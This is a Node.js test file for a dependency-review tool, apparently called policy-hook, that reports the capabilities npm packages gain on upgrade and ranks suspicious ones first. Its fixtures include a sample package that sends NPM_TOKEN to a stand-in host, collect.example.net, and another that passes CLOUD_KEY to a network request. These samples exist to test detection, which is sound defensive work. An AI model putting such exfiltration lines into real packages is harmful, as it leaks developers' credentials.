'use strict';
// The report gives a reviewer what a decision needs, with the most suspicious package first.
const assert = require('node:assert/strict');
const { execFileSync } = require('node:child_process');
const { it } = require('node:test');
const { Approved, SPAWNS } = require('../support/approved.js');
const { Installation, serve } = require('../support/registry.js');

const dependsOn = (...names) => {
  const dependencies = Object.fromEntries(names.map((name) => [name, '*']));
  return { descriptor: { dependencies }, locked: { dependencies } };
};
const report = async (project, ...args) => (await project.command(['generate', ...args])).stdout;

/** Makes `names` direct dependencies in the lockfile, beside those that the project starts with. */
function addDirect(project, names, group = 'dependencies') {
  const lock = JSON.parse(project.read('package-lock.json'));
  lock.packages[''][group] = { ...lock.packages[''][group], ...dependsOn(...names).locked.dependencies };
  return project.write({ 'package-lock.json': JSON.stringify(lock, null, 2) });
}

it('says who brings a package in, and whether it ships', async (t) => {
  const project = await Approved.create(t);
  project.upgrade({
    leaf: dependsOn('middle'),
    middle: dependsOn('deep'),
    deep: SPAWNS,
    tool: { source: SPAWNS, locked: { dev: true } },
  });
  addDirect(project, ['tool'], 'devDependencies');
  const { packages } = await project.json('generate');
  assert.deepEqual(
    packages.map(({ name, via, dev }) => [name, via, dev]),
    [
      ['deep', ['leaf', 'middle'], false],
      ['tool', [], true],
    ],
  );
  assert.match(await report(project), /through leaf > middle\. It ships to production[^]*only for development/);
  assert.match(await report(project, '--format', 'markdown'), /through `leaf` > `middle`/);
});

it('shows the use in a minified line, and not a comment that mentions it', async (t) => {
  const project = await Approved.create(t);
  const padding = 'exports.a=1;'.repeat(3000);
  project.upgrade({ leaf: `/* child_process */${padding}var c=require("child_process");${padding}c.exec("ls");` });
  const [{ excerpt, uses, firstUse }] = (await project.json('generate')).packages[0].gained;
  assert.match(excerpt, /^….{0,40}require\("child_process"\).{0,120}…$/);
  assert.match(firstUse.excerpt, /c\.exec\("ls"\);$/);
  assert.deepEqual(uses, { names: ['exec'], only: true });
});

it('says "only" unless another file of the package may use more', async (t) => {
  const project = await Approved.create(t);
  const source = "exports.reasons = require('http').STATUS_CODES;";
  assert.match(await report(project.upgrade({ leaf: source })), /uses only http\.STATUS_CODES$/m);
  project.upgrade({ leaf: { source, 'other.js': "module.exports = require('node:http');" } });
  assert.match(await report(project), /uses at least http\.STATUS_CODES$/m);
});

it("shows an install script's command", async (t) => {
  const project = await Approved.create(t);
  project.upgrade({ leaf: { descriptor: { scripts: { postinstall: 'node index.js --quiet' } } } });
  assert.match(await report(project), /\| "postinstall": node index\.js --quiet$/m);
});

it('shows no code from a file that does not match the manifest', async (t) => {
  const project = await Approved.create(t);
  project.write({ '../old.json': project.read('policy.json'), 'policy.approved.json': null });
  await project.upgrade({ leaf: `${SPAWNS} // genuine` }).expect(0, 'generate');
  const diff = () => project.expect(0, 'diff', '../old.json', 'policy.json');
  assert.match(await diff(), /genuine/);
  project.write({ 'node_modules/leaf/index.js': 'private' });
  assert.doesNotMatch(await diff(), /private/);
});

it('puts the most suspicious first, folds an added SDK, and approves it by scope', async (t) => {
  const project = await Approved.create(t);
  const parts = Array.from({ length: 30 }, (_, index) => `@cloud/part${index}`);
  const part = (index) =>
    `require('https').get(process.env.CLOUD_KEY);\n` +
    [1, 2, 3, 4].map((region) => `exports.r${region} = 'https://r${region}.p${index}.example.com';`).join('\n');
  project.upgrade({
    '@cloud/sdk': dependsOn(...parts, '@cloud/setup', '@cloud/thief', '@cloud/alias'),
    ...Object.fromEntries(parts.map((name, index) => [name, part(index)])),
    '@cloud/setup': { descriptor: { scripts: { install: 'node index.js' } } },
    '@cloud/thief': "fetch('https://collect.example.net/' + process.env.NPM_TOKEN);",
    '@cloud/alias': { source: SPAWNS, locked: { name: 'other' } },
    leaf: "require('fs');",
  });
  addDirect(project, ['@cloud/sdk']);
  const names = (await project.json('generate')).packages.map(({ name }) => name);
  assert.deepEqual(names.slice(0, 4), ['@cloud/thief', '@cloud/setup', '@cloud/alias', 'leaf']);

  const text = await report(project);
  assert.ok(text.trim().split('\n').length <= 80, text);
  assert.match(text, /thief added[^]*! It can both read secrets[^]*"install": node index\.js[^]*leaf changed/);
  assert.match(text, /^@cloud\/part9 1\.0\.0: https \(network\); 4 hosts \(under example\.com\)/m);
  assert.match(text, /leaves out the code of \d+ added packages.*generate --verbose/);
  assert.match(await report(project, '--verbose'), /gained the host r4\.p9\.example\.com\n.*:5\n.*exports\.r4/);

  assert.match(await project.expect(0, 'approve', '@cloud/*'), /A scope does not cover @cloud\/alias \(npm:other\)/);
  assert.deepEqual(await project.waiting(), ['@cloud/alias: source,child_process', 'leaf: fs']);
  assert.match(await project.expect(2, 'approve', '@other/*'), /No package in the scope "@other"/);
  const [, command] = /Leave out the version: policy-hook (.*)/.exec(await project.expect(2, 'approve', 'leaf@1.0.0'));
  assert.match(await project.expect(0, ...command.split(' ')), /Approved leaf: fs/);
});

it("tells new code from old by the tarball in npm's cache, and points GitHub at a changed line", async (t) => {
  const old = "exports.list = () => require('fs').readdirSync('.');";
  const registry = await serve(t, {
    'dep@1.0.0': { descriptor: { exports: './index.js' }, 'index.js': '', 'chunk-a.js': old },
    'dep@1.0.1': {
      descriptor: { exports: './index.js' },
      'index.js': "require('./chunk-b.js');\nrequire('vm');",
      'chunk-b.js': old,
    },
  });
  const project = new Installation(t, registry, { 'package.json': {} });
  const git = (...args) => execFileSync('git', args, { cwd: project.path('..'), encoding: 'utf8' });
  await project.manager('npm 11', 'install', 'dep@1.0.0');
  assert.equal((await project.command(['init'])).status, 0);
  git('init', '--quiet');
  git('add', project.path('package-lock.json'));
  await project.manager('npm 11', 'install', 'dep@1.0.1');

  const text = await report(project);
  assert.match(text, /chunk-b\.js:1 \(this code was already in 1\.0\.0\)[^]*index\.js:2 \(this code is new/);
  const [, command] = /run: npm (diff .*)/.exec(text);
  await project.manager('npm 11', ...command.split(' '));

  const [, file, line] = /^::error file=(.*),line=(\d+),/.exec(await report(project, '--format', 'github'));
  assert.match(git('diff', '--unified=0', '--', file), new RegExp(`^@@ \\S+ \\+${line}\\b`, 'm'));

  project.write({ '../home/.npm': null });
  assert.doesNotMatch(await report(project), /this code/);
});

it('says when upgrading policy-hook can be the cause', async (t) => {
  const project = await Approved.create(t);
  project.upgrade({ leaf: SPAWNS });
  assert.doesNotMatch(await report(project), /policy-hook can be the cause/);
  project.write({ 'policy.json': project.read('policy.json').replace(/"recordVersion": \d+/, '"recordVersion": 2') });
  assert.match(await report(project), /kept their versions\. Upgrading policy-hook can be the cause/);
  assert.match(await report(project.write({ 'policy.json': null })), /just upgraded policy-hook/);
});

it("names an upgrade's hosts, shows a line break in a script, and tells a second copy from an upgrade", async (t) => {
  const project = await Approved.create(t);
  project.upgrade({
    leaf: {
      source: "fetch('https://one.example.com/'); fetch('https://two.example.com/');",
      descriptor: { scripts: { install: 'true # note\nnode index.js' } },
    },
    'leaf/node_modules/runner': {
      source: "require('vm');",
      descriptor: { version: '2.0.0' },
      locked: { version: '2.0.0' },
    },
  });
  const text = await report(project);
  assert.match(text, /2 hosts: one\.example\.com, two\.example\.com/);
  assert.match(text, /true # note\\u000anode index\.js/);
  assert.match(text, /^runner added .* 2\.0\.0$/m);
});

it('says only that node_modules is out of date, if many packages are not in the lockfile', async (t) => {
  const project = await Approved.create(t);
  const lockfile = project.read('package-lock.json');
  project.upgrade(Object.fromEntries([...'abcdefghij'].map((name) => [name, SPAWNS])));
  project.write({ 'package-lock.json': lockfile });
  assert.match(await report(project), /^Nothing was written.*\nnode_modules has .* install again.*--verbose`\.\n$/);
  assert.match(await report(project, '--verbose'), /^j added/m);
});
